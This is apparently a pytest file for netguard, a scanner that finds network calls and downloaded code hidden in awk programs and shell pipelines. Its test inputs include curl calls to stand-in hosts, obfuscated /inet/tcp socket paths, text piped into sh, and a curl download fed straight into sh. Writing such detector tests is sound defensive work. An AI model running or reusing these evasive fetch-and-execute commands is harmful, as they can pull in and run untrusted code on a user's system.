import pytest

from netguard.model import GapKind
from tests.support import found, scan

A = "a.example.com:80"


@pytest.mark.parametrize(
    ("program", "expected"),
    [
        ('BEGIN { u = "a.example.com" } { system(sprintf("curl %s/%d", u, NR)) }', {A}),
        ('{ n = i++ / 2; system("curl a.example.com"); m = 1 / 2 }', {A}),
        ('{ print /"/; system("curl a.example.com") }', {A}),
        ('{ getline line < ("/in" "et/tcp/0/a.example.com/80") }', {A}),
        ('{ getline line < ("/inet/tcp/0/" $1) }', {"gap"}),
        ('{ if ($1) h = "a.example.com/"; system("curl " h "b.example.com") }', {"gap"}),
        ('/x/ { h = "a.example.com/" } { system("curl " h "b.example.com") }', {"gap"}),
        ('BEGIN { h = "a.example.com"; getline h; system("curl " h) }', {"gap"}),
        ('{ system("curl " ($1 ? "a.example.com/" : "b.example.com")) }', {"gap"}),
        ('{ system("curl " substr("a.example.com/b.example.com", 15)) }', {"gap"}),
        ('{ print "curl a.example.com" | "sh" }', {"gap"}),
        ('BEGIN { f = "system"; @f("curl a.example.com") }', {"gap"}),
        ('$2 > 5 { print ($1 > 2), $3 | "sort -n"; system("mkdir -p " $1) }', set()),
    ],
)
def test_commands_and_sockets_are_found_or_are_gaps(program, expected, tmp_path):
    assert found(scan(f"awk '{program}' f", tmp_path)) == expected


@pytest.mark.parametrize(
    "command",
    [
        "echo 'a.example.com 10.5' | awk '$2 > 5 {print $1}' | xargs -r curl",
        "awk '{ print > \"s.sh\" }' f; sh s.sh",
        "gawk -i inplace '{ print $2 }' s.sh; sh s.sh",
    ],
)
def test_what_it_prints_is_unknown(command, tmp_path):
    assert found(scan(command, tmp_path, files={"s.sh": "true\n"})) == {"gap"}


def test_output_stays_marked_as_downloaded(tmp_path):
    findings = scan("awk 'BEGIN { \"curl a.example.com\" | getline x; print x }' | sh", tmp_path)
    assert [gap.kind for gap in findings.gaps] == [GapKind.DOWNLOADED_CODE]
